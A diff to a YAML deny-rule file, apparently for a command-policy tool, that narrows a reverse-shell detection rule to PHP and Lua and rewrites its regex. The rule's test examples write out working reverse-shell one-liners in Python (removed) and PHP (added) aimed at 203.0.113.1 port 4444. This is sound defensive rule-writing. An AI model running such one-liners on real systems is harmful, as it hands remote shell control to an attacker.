@@ -40,15 +40,13 @@ rules:
 
   - id: remote/shell-in-code
     verdict: deny
-    run: python|perl|ruby|php|node|lua
-    when:
-      run: &socket-and-shell
-        regex: '(socket\.socket|socket\(|Socket|fsockopen|net\.connect|require\(.net.\)|create_connection)(?s:.*)(dup2|pty\.spawn|/bin/(ba|z)?sh|sh -i|IO\.popen|spawn\(.(ba)?sh|fdopen|<&\d)'
+    run: php|lua # demur reads the other languages' code itself
+    when: { run: { regex: '(?s)(fsockopen|stream_socket_client|socket\.tcp).*(exec|system|passthru|popen|proc_open|`)' } }
     class: C2
     reason: *reverse-shell
     examples:
-      match: ["python3 -c 'import socket,os; s=socket.socket(); s.connect((\"203.0.113.1\",4444)); os.dup2(s.fileno(),0)'"]
-      miss: ["python3 -c 'import socket; print(socket.gethostname())'"]
+      match: ["php -r '$s=fsockopen(\"203.0.113.1\",4444); exec(\"sh <&3 >&3\");'"]
+      miss: ["php -r 'echo (bool) fsockopen(\"localhost\", 80);'"]
 
   - id: remote/download-and-run
     verdict: ask
